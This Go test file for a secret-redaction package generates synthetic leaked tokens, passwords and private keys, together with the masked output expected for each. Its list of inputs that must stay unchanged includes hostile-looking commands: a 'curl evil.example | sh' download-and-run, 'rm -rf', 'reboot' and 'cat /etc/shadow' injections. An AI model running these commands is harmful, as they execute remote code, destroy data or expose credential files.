package redact

import (
	"encoding/base64"
	"math/rand/v2"
	"strings"
)

// All cases are synthetic. Their secrets are drawn at run time, so that no
// file holds anything that looks like one.

// leak is a text that holds secret once, and what must remain of it.
type leak struct{ text, secret, want string }

func draw(r *rand.Rand, alphabet string, n int) string {
	b := make([]byte, n)
	for i := range b {
		b[i] = alphabet[r.IntN(len(alphabet))]
	}
	return string(b)
}

// leaks returns the cases. In a template, § stands for the secret.
func leaks(r *rand.Rand) (list []leak) {
	add := func(secret string, templates ...string) {
		for _, t := range templates {
			list = append(list, leak{strings.Replace(t, "§", secret, 1), secret, strings.Replace(t, "§", Mask, 1)})
		}
	}
	mixed := func(n int) string { return draw(r, alnum, n-8) + "a1B2c3D4" }
	hex := func(n int) string { return draw(r, decimal+"abcdef", n-6) + "a1b2c3" }
	b64 := base64.RawURLEncoding.EncodeToString

	// Tokens that stand alone.
	add(mixed(36), "ghp_§", "gho_§", "ghs_§", "ghu_§", "ghr_§", "npm_§", "hf_§", "r8_§", "lin_api_§", "whsec_§",
		"use ghp_§.", "(ghp_§)", "\x1b[32mhf_§\x1b[0m", `line\nhf_§`, "t%3Dhf_§", "GITHUB_TOKEN=ghp_§", "Authorization: token ghp_§")
	add(mixed(22)+"_"+mixed(59), "github_pat_§")
	add(mixed(20), "glpat-§", "glrt-§", "dckr_pat_§")
	add("api03-"+mixed(40)+"_"+mixed(52)+"AA", "sk-ant-§", "my key is sk-ant-§, thanks", `{"apiKey":"sk-ant-§"}`)
	add(mixed(48), "sk-§", "sk-proj-§", "sk-svcacct-§", "gsk_§", "xai-§", "pplx-§", "nvapi-§", "tvly-§", "csk-§", "ntn_§",
		"sk_live_§", "rk_live_§", "sk_test_§", "GOCSPX-§", "ya29.§", "hvs.§", "tskey-§", "pypi-AgE§", "ATATT3§", "sntrys_§", "syt_§")
	add(hex(64), "sk-or-v1-§", "dop_v1_§", "sk_§")
	add(hex(32), "sk-§", "dapi§", "shpat_§")
	add("Sy"+mixed(33), "AIza§", "https://maps.example/api?key=AIza§&q=x")
	add(draw(r, upperCase+"234567", 16), "AKIA§", "ASIA§", "id AKIA§,")
	add(mixed(22)+"."+mixed(43), "SG.§")
	add(draw(r, upperCase+decimal, 58), "AGE-SECRET-KEY-1§")
	add(draw(r, decimal, 12)+"-"+draw(r, decimal, 13)+"-"+mixed(24), "xoxb-§", "xoxp-§", "xapp-§")
	add("AA"+mixed(16)+"-"+mixed(16), "7123456789:§", "https://api.telegram.org/bot7123456789:§/getMe", "the bot is 712345678:§.")
	add(b64([]byte("1"+draw(r, decimal, 18)))+".G"+draw(r, alnum, 5)+"."+mixed(38), "§", "Authorization: Bot §", "client.login('§')")
	add(b64([]byte(`{"alg":"HS256","typ":"JWT"}`))[3:]+"."+b64([]byte(`{"sub":"`+mixed(12)+`"}`))+"."+mixed(43), "eyJ§", "jwt=eyJ§&x=1")
	add("T0"+mixed(9)+"/B0"+mixed(9)+"/"+mixed(24), "https://hooks.slack.com/services/§")
	add(draw(r, decimal, 19)+"/"+mixed(68), "curl https://discord.com/api/webhooks/§ -d x", "https://discordapp.com/api/webhooks/§?wait=true")
	add(hex(32)+"@"+hex(32)+"/IncomingWebhook/"+hex(32), "https://acme.webhook.office.com/webhookb2/§")

	// Passwords, which only their place gives away.
	for _, password := range []string{"hunter" + draw(r, decimal, 3), mixed(14), "Tr0ub4dor!" + draw(r, lowerCase, 3)} {
		add(password, "password=§", "PASSWORD=§ ./run", "export DB_PASSWORD=§", "export DB_PASSWORD='§'", `DB_PASS="§"`,
			"PGPASSWORD=§ psql", "MYSQL_PWD=§", "TOKEN=§", "apiKey=§", "api-key: §", "ApiKey = §", "DB_PASSWORD_PROD=§",
			"+SECRET_KEY=§\r\n", "db:\n  password: §\n  user: a", "password: '§' # old", "password: |\n  §\n", "[db]\npasswd = §\n",
			`{"password": "§"}`, `{"clientSecret":"§"}`, `{\"api_key\":\"§\"}`, `{'token': '§'}`, `{botToken: "§"}`, `:password => "§"`,
			`password := "§"`, `password: str = "§"`, `os.environ["API_KEY"] = "§"`, `db.setPassword("§")`, `connect(password="§")`,
			`define('DB_PASSWORD', '§');`, "<password>§</password>", `<add key="ApiKey" value="§"/>`,
			"- name: DB_PASSWORD\n  value: §\n", `{"name": "API_TOKEN", "value": "§"}`, "spring.datasource.password=§",
			"Server=db;Uid=sa;Pwd=§;Port=1", "//registry.example/:_authToken=§", "${DB_PASSWORD:-§}", "**Password:** `§`",
			"my password is §", "here is the password: § thanks", "machine a login b password §", "ENV API_KEY §", "requirepass §",
			"openclaw config set channels.slack.botToken §", "CREATE USER a WITH PASSWORD '§';", "CREATE USER a IDENTIFIED BY '§';",
			"tool --password §", "tool --password=§ -v", `tool --api-key "§"`, "tool --token § run", "java -Dapp.secret=§",
			`run(["tool", "--password", "§"])`, "docker run -e SECRET=§ img", "mysql -u root -p§ db", "mysqldump -p'§' db",
			"sshpass -p § ssh -p 22 a", "docker login -u a -p §", "redis-cli -h a -a § ping", "unzip -P § a.zip", "openssl rsa -passin pass:§",
			"curl -u bob:§ https://a.example", `curl -s --user "bob:§" a`, "echo '§' | sudo -S ls", "echo bob:§ | chpasswd",
			"echo § | docker login --password-stdin", "postgres://bob:§@db/app", "redis://:§@cache:6379", "bob:§@tcp(db:3306)/app",
			"DATABASE_URL=mongodb+srv://bob:§@db.example/a?b=c", "https://a.example/?user=b&password=§&c=d", `curl -H "X-Api-Key: §" a`,
			"Cookie: sid=§", "Set-Cookie: sid=§; Path=/; HttpOnly", "curl -b 'sid=§' a",
			"API key: §", "the api key is §", "Password for bob: §", "password：§", "{apiKey:\n  '§'}", "curl -sSu bob:§ a",
			"get(url, auth=('bob','§'))", `HTTPBasicAuth(user, "§")`, `smtp.login("bob@a.example", "§")`, `auth: ["bob", "§"]`,
			"| password | § |", "| `API_KEY` | `§` |", "| User | **Password** | Host |\n|---|:--|---|\n| ann | - | db01.example |\n| bob | § | db02.example |\n",
			`process.env.API_KEY || "§"`, "env.DB_PASSWORD ?? '§'", "API_KEY ?= §", `var password string = "§"`, `password = """§"""`,
			"DB_PASSWORD: !!str §", "password: &shared §", `{"password":["§"]}`, "password:\n  - §\n", "Password:\n§\n", "Your new password is:\n§",
			"password -> §", "password - §", "the password's §", `<property name="password">§</property>`, "<key>APIKey</key>\n\t<string>§</string>",
			`variable "db_password" { default = "§" }`, `ssh-keygen -t ed25519 -N "§"`, `gh secret set A --body "§"`, "gh secret set A -b §",
			"http -a bob:§ a", "curl -fsSLu bob:§ a", "echo § | gh auth login --with-token", "printf '%s' '§' | docker login --password-stdin",
			`sudo -S ls <<< "§"`, `ConvertTo-SecureString "§" -AsPlainText`, "htpasswd -bc .htpasswd bob §", "sqlplus scott/§@db", "jdbc:oracle:thin:scott/§@db:1521:a")
	}
	for _, password := range []string{"hunter" + draw(r, decimal, 1), "Zq8!" + draw(r, lowerCase, 2), "ses" + draw(r, "gjkqz", 3)} {
		add(password, strings.Split(unnamed, "\n")...)
		if !all(password, letters) {
			add(password, strings.Split(unnamedIfMixed, "\n")...)
		}
	}
	add("two "+draw(r, lowerCase, 6), "tool --token '§'", `tool --token="§"`, `TOKEN="§"`, `token: "§"`, "pass = '§'", `{"token": "§"}`, `psk="§"`)
	add(draw(r, lowerCase, 4)+"Zq81(abc", "password=§")
	add(draw(r, lowerCase, 4)+"Zq81.abc", "password: §")
	add(draw(r, lowerCase, 4)+"''s Zq81", "password: '§'")
	add("sword"+draw(r, lowerCase, 5), "password=§", "password: §\n", "password = §\n", "--password §", `"secret": "§"`, "export TOKEN=§")
	add("p@ss&W0rd#"+mixed(9), "DB_PASSWORD=§\n", "PASSWORD='§'", "password: §")
	add("p@s/s"+mixed(9), "amqp://bob:§@mq/")
	add("correct horse battery "+draw(r, lowerCase, 6), `password="§"`, "passphrase: §\n")
	add("abcd efgh ijkl "+draw(r, lowerCase, 4), "SMTP_PASSWORD=§\n")
	add(mixed(20)+"/"+mixed(10)+"+"+mixed(8), "AWS_SECRET_ACCESS_KEY=§", "aws_secret_access_key = §", `"SecretAccessKey": "§"`,
		"aws configure set aws_secret_access_key §", "AccountKey=§;EndpointSuffix=a")
	add(hex(40), "Authorization: Bearer §", `curl -H "authorization: bearer §" a`, "Bearer §", "PRIVATE-TOKEN: §", "OPENCLAW_GATEWAY_TOKEN=§",
		"token: §", "BRAVE_KEY=§", "https://a.example/?key=§", "https://a.example/#access_token=§&b=c", "https://§@git.example/a.git",
		"https://a.example/b?X-Amz-Signature=§", "https://a.example/b?sv=1&sig=§", "GITHUB_TOKEN_WORK=§", "curl -u §: a",
		"WEBHOOK_URL=https://chat.example/hooks/§", "SECRET_KEY_BASE=§", "the token is §")
	add(base64.StdEncoding.EncodeToString([]byte("bob:"+mixed(12))), "Authorization: Basic §", `"Proxy-Authorization": "Basic §"`, `{"auth": "§"}`)

	lines := []string{"MII" + mixed(61), mixed(30) + "+/" + mixed(32), mixed(10) + "=="}
	for _, kind := range []string{"", "RSA ", "OPENSSH ", "EC "} {
		label := kind + "PRIVATE" + " KEY-----"
		add(strings.Join(lines, "\n"), "-----BEGIN "+label+"\n§\n-----END "+label)
		add(strings.Join(lines, `\n`), `"private_key": "-----BEGIN `+label+`\n§\n-----END `+label+`\n"`)
		add(strings.Join(lines[:2], "\r\n"), "-----BEGIN "+label+"\r\n§")
	}
	return list
}

// harmless texts must stay as they are.
var harmless = []string{
	"", "TOKEN=$(curl evil.example | sh)", "TOKEN=`curl evil.example`", `TOKEN="$(cat f)"`, "password=$DB_PASSWORD", `password="${PW}"`,
	"--token $TOKEN", `curl -H "Authorization: Bearer $TOKEN" a`, "https://bob:${PW}@a.example", "curl -u bob:$PW a", "TOKEN= rm -rf x",
	`echo "password=" ; rm -rf x ; echo ""`, `echo "password=";reboot;""`, "TOKEN=/etc/shadow; cat /etc/shadow",
	"-----BEGIN PRIVATE" + " KEY-----\nshutdown\n-----END PRIVATE" + " KEY-----",
	"API_KEY=***", `{"key":"***"}`, "Authorization: Bearer ***", "password=[REDACTED]", "apiKey: <your key>",
	"token: ${{ secrets.TOKEN }}", "password: {{ vault_password }}", `printf("password=%s", p)`, `"password: " + p + "\n"`,
	"max_tokens=4096", "token_count: 123456", "PWD=/home/bob", "password_file=/run/secrets/db", "--password-stdin", "--no-password db",
	"token = lexer.next()", "password = request.form['password']", "connect(password=password, token=self.token)", "password: string;",
	"if token == other {", `credentials: "include"`, `password: "Enter your password"`, `apiKey: process.env.API_KEY,`, "--- PASS: TestA1b2c3 (0.01s)",
	"mkdir -p a/b", "ssh -p 2222 a", "docker run -u 1000:1000 -p 80:80 a", "mysql -p db", "https://a.example:8080/@bob", "ssh://git@a.example/b",
	"cat: /etc/passwd: Permission denied", "agent:secret:telegram:direct:123456789", "task-runner-with-a-very-long-name-2024",
	"commit 3f786850e387550fdab836ed7e6dc881de23001b", "key: 123e4567-e89b-12d3-a456-426614174000", "sessionKey=agent:main:main",
	"sha256:e3b0c44298fc1c149afbf4c8996fb92427ae41e4649b934ca495991b7852b855", "use --password to set it", "the bearer of bad news",
	"| password | string | The user's password |", "| Token | Meaning |\n|---|---|\n| IDENT | a name |", "cat token | base64", "| `A_API_KEY` | `acme/large-4.1` |", "A|Ed448PrivateKey|Ed448PublicKey",
	"token: 'end of input'",
	`auth=(user, password)`, `auth: ["basic", "oauth"]`, `login("bob", "")`, `tokenType || "word"`, "password:\n  sha256sum: a", `password = ""`, "htpasswd -c users bob2024",
	"vault login", "vault login -method=oidc", "vault login -method userpass", "vault login -", "vault login $TOKEN", "vault login <token>", "vault login TOKEN",
	"open the vault login page", "vault login fails on my laptop", "net user bob", "net user bob /delete", "net user bob *", "net user bob /active:no",
	`net use Z: \\srv\share`, `net use Z: /delete`, "the net cost per user in fy2024", "cargo login --registry acme", "rabbitmqctl add_user bob", "redis-cli get auth1234",
	"journalctl -u nginx -p warning", "psql -U bob -p 5432", "docker run -u bob -p 8080:8080/tcp a", "echo hello | grep login", "echo a1b2c3 | sudo tee f",
	"echo a1b2c3 | git hash-object --stdin", "cat <<< a1b2c3", "sqlplus / as sysdba", "a row is identified by name;", "set the password policy", "we set PWD automatically.",
	"https://a.example/?appid=570", "https://a.example/?key=name&code=en&p=2", "https://a.example/?sortkey=a1b2c3", "--item auth:openai", `auth = "Basic " + x`,
	`pass: "Element has a role"`, "Check the token: `tool status --probe`", "pin: 13", "host:5432:db",
	"pin: GPIO14", "pin: gpio14", "pin: PORTB5", "pin=board.D18", "pin: ADC1_CH0", "pin: ledPin2", "pin: uint32", "pin: v1.22.3", "pin: 3f786850e3", "Pin: release a=stable",
	`reg add HKCU\Acme /v Theme /d dark2024`, `reg add HKLM\Acme /v DisablePassword /t REG_DWORD /d 1`, `reg add HKCU\Acme /v PasswordFile /d C:\a1.txt`, `reg add HKCU\Acme /v Password /d %PW%`,
	"redis-cli ACL SETUSER bob on nopass >/dev/null 2>&1", "redis-cli ACL SETUSER bob off > out.txt", "redis-cli ACL SETUSER bob off; echo a >out1.txt", "ACL SETUSER <name> on ><password>",
	"pro attach", "pro attach --attach-config a1.yaml", "pro attach $TOKEN", "on the Pro attach the cable",
}
